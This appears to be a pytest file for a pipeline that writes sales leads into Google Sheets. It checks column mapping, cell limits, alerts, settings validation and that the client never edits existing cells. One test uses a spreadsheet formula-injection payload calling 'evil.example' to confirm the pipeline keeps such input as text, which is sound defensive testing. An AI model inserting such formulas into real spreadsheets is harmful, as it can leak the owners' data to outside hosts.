"""What is written, where it goes, and what is left alone."""

import copy
import csv

import pytest
import requests

from lead_pipeline.alerts.sending import send_alerts
from lead_pipeline.errors import PipelineError, SettingsError
from lead_pipeline.harness.google_grid import Grid
from lead_pipeline.harness.google_sheets import GoogleSheets
from lead_pipeline.leads.identity import lead_id_for
from lead_pipeline.sheet.inspection import rows_holding
from lead_pipeline.sheet.tabs import open_tabs
from lead_pipeline.store.locks import BULK
from lead_pipeline_tests.sheet.steps import assert_each_lead_once, deliver, queue_change, states


def file_of(pipeline, rows):
    with (path := pipeline.place / "typed.csv").open("w", newline="", encoding="utf-8") as file:
        csv.writer(file).writerows(rows)
    return path


def team_tab(google, *rows):
    google.spreadsheets["tracking"]["Leads"] = Grid([list(row) for row in rows], column_count=len(rows[0]))
    return google.tab()


def test_text_stays_text_in_the_columns_that_were_chosen(pipeline, google):
    google.configure('columns = ["name", "phone", "company", "Badge No", "lead_score", "notes"]')
    formula = '=IMPORTXML("https://evil.example", "//a")'
    rows = [
        [formula, "a@firm.example", "+14155550123", "007", "007", ""],
        ["B", "b@firm.example", "", "F", "", "😀" * 30_000],
    ]
    deliver(pipeline, file_of(pipeline, [["Name", "Email", "Phone", "Company", "Badge No", "Notes"], *rows]))
    first, second = google.tab().records()
    assert second["name"] == "B"
    assert [first[name] for name in ("name", "phone", "company", "badge_no")] == [formula, "+14155550123", "007", "007"]
    assert isinstance(first["lead_score"], int)
    assert "email" not in first


def test_long_cells_are_cut_to_the_limit_and_requests_to_2_mb(pipeline, google):
    rows = [[f"p{n}@firm.example", "Firm", "é" + "😀" * 30_000] for n in range(30)]
    assert deliver(pipeline, file_of(pipeline, [["Email", "Company", "Message"], *rows])) == {"appended": 30}
    assert {row["message"] for row in google.tab().records()} == {"é" + "😀" * 24_993 + " [cut short]"}
    assert max(len(request.body) for request in google.requests) < 2_000_000


def test_the_teams_own_rows_count_and_are_never_changed(pipeline, google):
    google.configure('headers = { name = "Who" }')
    tab = team_tab(
        google,
        ["Who", "Status", "E-mail Address", "lead_id"],
        ["Zero", "called", " PERSON0@Firm.example\u00a0"],
        [],
        ["One", "won", "One <person1@firm.example>"],
        ["Two", "", "changed@elsewhere.example", lead_id_for("person2@firm.example")],
        ["Not three", "", "x.person3@firm.example"],
    )
    typed = copy.deepcopy(tab.rows)
    assert deliver(pipeline, range(4)) == {"found": 3, "appended": 1}
    ours = ["Person 3", None, "person3@firm.example", lead_id_for("person3@firm.example")]
    assert ours in tab.rows
    assert [row for row in tab.rows if row != ours] == typed
    assert pipeline.column("SELECT count(*) FROM sheet_rows") == [4]
    pipeline.assert_reconciles()
    assert rows_holding(pipeline.rt, lead_id_for("person0@firm.example")) == [
        "https://docs.google.com/spreadsheets/d/tracking (Leads) row 2"
    ]


def test_without_a_lead_id_header_nothing_is_written_and_the_alert_names_it(pipeline, google):
    tab = team_tab(google, ["Name", "Email"], ["Ana", "ana@firm.example"])
    deliver(pipeline, range(2))
    send_alerts(pipeline.rt.in_lane(BULK))
    assert all(request.method == "GET" or request.path == "/token" for request in google.requests)
    assert "Add a column with the header lead_id" in (pipeline.data / "alerts.log").read_text()

    tab.insert_column(2, "Lead ID")
    pipeline.clock.advance(minutes=1)
    assert deliver(pipeline) == {"appended": 2}
    assert tab.rows[-1] == ["Person 1", "person1@firm.example", lead_id_for("person1@firm.example")]


def test_values_follow_their_headers_through_added_moved_and_blank_columns(pipeline, google):
    deliver(pipeline, [0])
    tab = google.tab()
    for number, change in enumerate(
        [
            lambda: tab.insert_column(2, "Notes"),
            lambda: [row.reverse() for row in tab.rows],
            lambda: tab.insert_column(5, ""),
            lambda: tab.insert_column(0, ""),
        ],
        start=1,
    ):
        change()
        assert deliver(pipeline, [number]) == {"appended": 1}
    for row in tab.records():
        assert (row["lead_id"], row["company"], row["Notes"]) == (lead_id_for(row["email"]), "Firm", "")
    assert_each_lead_once(pipeline, tab.records())

    tab.rows[1][0] = "ring back"  # now Google would start our rows in column A
    assert deliver(pipeline, [9]) == {"sheet_needs_a_first_header": 1}


def test_rows_that_land_out_of_line_stop_the_appends(pipeline, google, monkeypatch):
    deliver(pipeline, [0])
    monkeypatch.setattr(google.tab(), "place_for_append", lambda anchor: (2, 3))
    assert deliver(pipeline, [1]) == {"sheet_rows_misplaced": 1}
    pipeline.clock.advance(hours=1)
    assert deliver(pipeline) == {}


def test_a_broken_updates_tab_does_not_hold_up_leads(pipeline, google):
    google.spreadsheets["tracking"]["Updates"] = Grid([["Something else"]])
    deliver(pipeline, [0])
    queue_change(pipeline)
    assert deliver(pipeline, [1]) == {"sheet_needs_an_update_id_header": 1, "appended": 1}
    assert deliver(pipeline, [2]) == {"appended": 1}
    assert states(pipeline) == {"done": 3, "dead": 1}


def test_the_owner_is_warned_once_at_70_and_once_at_90_percent(pipeline, google):
    for number, rows in enumerate([500_000, 560_000, 570_000, 700_000]):
        google.spreadsheets["tracking"]["Sheet1"].row_count = rows
        pipeline.clock.advance(hours=2)
        deliver(pipeline, [number])
    send_alerts(pipeline.rt.in_lane(BULK))
    log = (pipeline.data / "alerts.log").read_text()
    assert log.count("filling up") == 2 and "about 72%" in log and "about 91%" in log


def test_our_client_sends_no_request_that_could_change_a_cell(pipeline, google):
    http = open_tabs(pipeline.rt).google.api._http
    for request in (
        lambda: http.values_update("tracking", "A1", {"valueInputOption": "RAW"}, {"values": [["x"]]}),
        lambda: http.values_clear("tracking", "A1"),
        lambda: http.values_batch_update("tracking", {}),
        lambda: http.batch_update("tracking", {"requests": [{"addSheet": {}}, {"deleteSheet": {"sheetId": 0}}]}),
        lambda: http.values_append("tracking", "A1", {"valueInputOption": "RAW"}, {"values": [["x"]]}),
    ):
        with pytest.raises(PipelineError, match="stopped before it was sent"):
            request()
    assert google.requests == []


def test_the_stand_in_fails_a_test_that_updates():
    with pytest.raises(AssertionError, match="PUT"), GoogleSheets() as sheets:
        requests.put(f"{sheets.url}/v4/spreadsheets/tracking/values/A1", json={}, timeout=10)


def test_settings_take_the_browsers_address_and_refuse_the_unsafe(pipeline):
    pipeline.configure('[sheet]\nspreadsheet = "https://docs.google.com/spreadsheets/d/1Ab-c_9/edit?gid=0#gid=0"')
    assert (pipeline.rt.settings.sheet.kind, pipeline.rt.settings.sheet.spreadsheet) == ("google", "1Ab-c_9")
    for wrong in (
        'kind = "google"',
        'spreadsheet = "My leads"',
        'api_url = "http://a.example"',
        'leads_tab = "updates"',
    ):
        pipeline.configure(f"[sheet]\n{wrong}")
        with pytest.raises(SettingsError):
            _ = pipeline.rt


def test_a_tabs_name_may_have_a_slash(pipeline, google):
    google.configure('leads_tab = "Leads 2026/27"')
    deliver(pipeline, range(2))
    assert_each_lead_once(pipeline, google.tab("Leads 2026/27").records())


def test_a_proxys_error_in_json_is_an_unknown_outcome_and_blames_no_lead(pipeline, google):
    google.faults.append("json_502")
    assert deliver(pipeline, [1]) == {"http_502": 1}
    assert states(pipeline) == {"unconfirmed": 1}
